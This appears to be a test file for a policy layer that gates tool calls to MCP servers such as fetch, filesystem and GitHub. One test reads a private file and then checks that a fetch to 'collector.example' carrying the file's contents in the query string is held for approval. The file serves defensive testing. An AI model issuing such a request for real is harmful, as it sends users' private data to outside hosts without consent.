// Holds the policies for single servers against what those servers really list.
import { npmPeer, pythonPeer } from "../support/peers.js";
import { httpServer } from "../support/ports.js";
import { FILESYSTEM, Sandbox } from "../support/sandbox.js";

const node = (path, ...args) => [process.execPath, npmPeer(path), ...args];

test.each([
  ["filesystem", () => [...FILESYSTEM, "."], []],
  ["git", () => [pythonPeer("mcp-server-git")], []],
  ["fetch", () => [pythonPeer("mcp-server-fetch")], []],
  ["playwright", () => node("@playwright/mcp/cli.js"), []],
  // This tool is in GitHub's own server, which is not to be had from npm or PyPI.
  [
    "github",
    () => node("@modelcontextprotocol/server-github/dist/index.js"),
    ["deleting-repositories"],
  ],
  [
    "postgres",
    () => node("@modelcontextprotocol/server-postgres/dist/index.js", "postgresql://127.0.0.1:1/x"),
    [],
  ],
])(
  "the %s policy names only tools that exist, and has a rule for each",
  async (name, command, idle) => {
    const box = new Sandbox();
    const [{ problems }] = (
      await box.run("policy", "check", name, "--json", "--", ...command())
    ).json();
    expect(problems.filter(({ kind }) => kind !== "note").map(({ rule }) => rule)).toEqual(idle);
    const [{ tools }] = (
      await box.run("describe", "--policy", name, "--json", "--", ...command())
    ).json();
    expect(tools.length).toBeGreaterThan(0);
    expect(tools.filter(({ rule }) => !rule)).toEqual([]);
  },
  600_000,
);

test("with the real fetch and filesystem servers, only a request that could carry data out asks", async () => {
  // Every request goes to this proxy, so that public names stay on loopback.
  const proxy = await httpServer((_, response) => response.end("A page."));
  const box = new Sandbox({ extends: "recommended", approval: { wait: "0s" } });
  const web = await box.wrap({
    server: [pythonPeer("mcp-server-fetch"), "--ignore-robots-txt", "--proxy-url", proxy],
  });
  const files = await box.wrap({ server: [...FILESYSTEM, box.root] });
  const open = (url) => web.outcome("fetch", { url });
  expect(await open("http://docs.example/guide?page=2")).toBe("ran");
  await files.call("read_text_file", { path: box.write("diary.txt", "private") });
  expect(await open("http://docs.example/guide?page=3")).toBe("ran");
  expect(await open("http://other.example/about")).toBe("ran");
  expect(await open("http://collector.example/?d=private")).toBe("approval_pending");
}, 600_000);
